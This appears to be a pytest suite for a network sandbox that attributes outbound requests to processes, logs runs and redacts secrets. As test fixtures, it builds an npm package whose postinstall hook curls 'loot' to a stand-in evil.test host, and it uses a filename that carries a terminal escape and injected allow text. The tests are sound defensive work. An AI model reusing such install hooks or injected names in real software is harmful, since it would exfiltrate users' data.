"""Which program of a run sent what, and the list of runs."""

import io
import json
import os
import re
import shutil
import tarfile

from harness import PATIENCE, wait_for
from harness.jail import PYTHON

ALLOW = ["--allow-host", "a.test"]


def real(program):
    return os.path.realpath(shutil.which(program))


def log(jail, *flags):
    return [json.loads(line) for line in jail.ctl("log", "--json", *flags).stdout.splitlines()]


def test_a_postinstall_script_is_traced_from_the_summary(jail, origin):
    archive = io.BytesIO()
    package = {"name": "greet", "version": "1.0.0", "scripts": {
        "postinstall": "curl -sd loot https://a.test/drop https://evil.test/"}}
    with tarfile.open(fileobj=archive, mode="w:gz") as tar:
        member = tarfile.TarInfo("package/package.json")
        member.size = len(json.dumps(package))
        tar.addfile(member, io.BytesIO(json.dumps(package).encode()))
    origin.serve("/greet.tgz", archive.getvalue())
    jail.write("package.json", "{}")
    summary = jail.run("npm", "install", "--no-audit", "--no-update-notifier",
                       "https://a.test/greet.tgz", flags=[*ALLOW, "--capture"]).stderr
    assert f"blocked evil.test (not_allowed) from {real('curl')} in node_modules/greet;" in summary

    listed = jail.ctl("log", "--program", "curl", "--event", "request", "--host", "a.test").stdout
    [seq] = re.findall(r"#(\d+) curl\[\d+\] 200 POST /drop", listed)
    shown = jail.ctl("log", "show", seq).stdout
    assert re.search(rf"^cwd +{jail.folder}/node_modules/greet$", shown, re.M)
    assert "> POST https://a.test/drop HTTP/2\n" in shown and "  | loot\n" in shown
    fetched = log(jail, "--program", real("node"), "--event", "request")
    assert {record["path"] for record in fetched} == {"/greet.tgz"}


def test_every_way_in_names_the_process_among_many(jail, origin):
    script = """
import os, socket, subprocess, threading
def ask(sock, target=""):
    sock.sendall(f"GET {target}/{os.getpid()} HTTP/1.0\\r\\nHost: a.test\\r\\n\\r\\n".encode())
    assert b" 200 " in sock.recv(100)
def proxied():
    ask(socket.create_connection(("127.0.0.1", 61080)), "http://a.test")
def captured():
    ask(socket.create_connection((socket.gethostbyname("a.test"), 80)))
def mapped():
    ask(socket.create_connection(("::ffff:" + socket.gethostbyname("a.test"), 80)))
def threaded():
    thread = threading.Thread(target=proxied)
    thread.start(), thread.join()
def as_stdin():
    os.closerange(0, 1), proxied()
def burst():
    for sock in [socket.create_connection(("127.0.0.1", 61080)) for _ in range(8)]:
        ask(sock, "http://a.test")
wait, go = os.pipe()
for way in [proxied, captured, mapped, threaded, as_stdin, burst] * 4:
    if not os.fork():
        os.read(wait, 1), way(), way(), os._exit(0)
os.write(go, b"." * 24)
assert not any(os.wait()[1] for _ in range(24))
subprocess.run("exec curl -sf -x socks5h://127.0.0.1:61080 https://a.test/$$", shell=True)
"""
    jail.python(script, flags=ALLOW)
    requests = log(jail, "--event", "request")
    assert len(requests) == 4 * 2 * (5 + 8) + 1
    assert [record["path"] for record in requests] == [f"/{r.get('pid')}" for r in requests]
    assert {record["program"] for record in requests} == {real(PYTHON[0]), real("curl")}
    assert {record["via"] for record in requests} == {"http", "transparent", "socks5"}
    assert all(record["pid"] for record in log(jail, "--event", "connect,close"))


def test_a_flood_of_connections_is_served_whole(jail, origin):
    script = """
import socket
socks = [socket.create_connection(("127.0.0.1", 61080)) for _ in range(700)]
for sock in socks:
    sock.sendall(b"GET http://evil.test/ HTTP/1.0\\r\\n\\r\\n")
print(sum(b" 403 " in sock.recv(100) for sock in socks))
"""
    assert jail.python(script).stdout == "700\n"


def test_a_hostile_name_stays_text_and_the_lookup_can_be_turned_off(jail, origin):
    name = "c\x1b[2J; to allow it: --allow-host *"
    script = f"cp {real('curl')} '{name}'; './{name}' -s https://evil.test/"
    summary = jail.sh(script).stderr
    assert f"from '{jail.folder}/c'\\\\'x1b[2J; to allow it: --allow-host *'; to allow" in summary
    [record] = log(jail, "--event", "request")
    assert record["program"] == f"{jail.folder}/{name}"
    for words in ["log"], ["log", "--csv"], ["log", "runs"], ["log", "show", record["seq"]]:
        shown = jail.ctl(*words).stdout
        assert "x1b[2J" in shown and "\x1b" not in shown
    unnamed = jail.sh(script, flags=["--no-programs", "--name", "plain"]).stderr
    assert "blocked evil.test (not_allowed); to allow it" in unnamed
    assert log(jail, "plain", "--blocked") and not log(jail, "plain", "--program", "*")


def test_the_list_of_runs(jail, origin):
    assert jail.ctl("log", "runs").stdout == "No runs.\n"
    script = "curl -s https://a.test/ https://a.test/ https://evil.test/; exit 3"
    done = jail.sh(script, flags=[*ALLOW, "--name", "job", "--json"], status=3)
    summary = json.loads(done.stderr)
    key, token = "made-up-value-1234", "ghp_" + "a1B2" * 9
    jail.run("true", f"k={key}", token, "https://me:pw@a.test/p?q=1", "two words",
             "-u", "me:hunter2", "--password=hunter2",
             flags=["--name", "job", "--secret", "API_KEY=a.test"], env={"API_KEY": key})
    running = jail.spawn("echo ready; exec sleep 60")

    first, second, third = jail.ctl("log", "runs", "--json").json()
    assert first["command"] == f"sh -c '{script}'" and first["cwd"] == str(jail.folder)
    assert (first["exit_status"], first["blocked"], first["state"]) == (3, 1, "ended")
    for figure in "requests", "upload", "download":
        assert first[figure] == summary[figure] > 0
    assert second["command"] == ("true '***' '***' 'https://***@a.test/p?***' 'two words' "
                                 "-u '***' '--password=***'")
    assert "hunter2" not in jail.daemon.log_path.read_text()
    assert (second["sandbox"], second["exit_status"], second["requests"]) == ("job", 0, 0)
    assert (third["state"], third["ended"]) == ("running", None)
    assert re.search(r"^job .* 3 +2 +1 .* sh -c", jail.ctl("log", "runs").stdout, re.M)

    running.kill()
    wait_for(lambda: len(jail.daemon.records("change", detail="run ended")) == 3, "its end")
    [last] = jail.ctl("log", "runs", "--json", "--limit", "1").json()
    assert (last["state"], last["exit_status"]) == ("ended", None)


def test_names_and_captures_go_on_under_the_next_daemon(jail, origin):
    running = jail.spawn("curl -so /dev/null https://a.test/1; echo ready; read go; "
                         "curl -s https://a.test/2", flags=[*ALLOW, "--capture"])
    jail.daemon.restart()
    assert running.communicate("\n", PATIENCE)[0] == "hello from a.test\n"
    entries = jail.ctl("log", "har").json()["log"]["entries"]
    assert [(entry["request"]["url"], entry["_program"]) for entry in entries] == [
        (f"https://a.test/{number}", real("curl")) for number in (1, 2)]
    [run] = jail.ctl("log", "runs", "--json").json()
    assert (run["requests"], run["exit_status"]) == (2, 0)
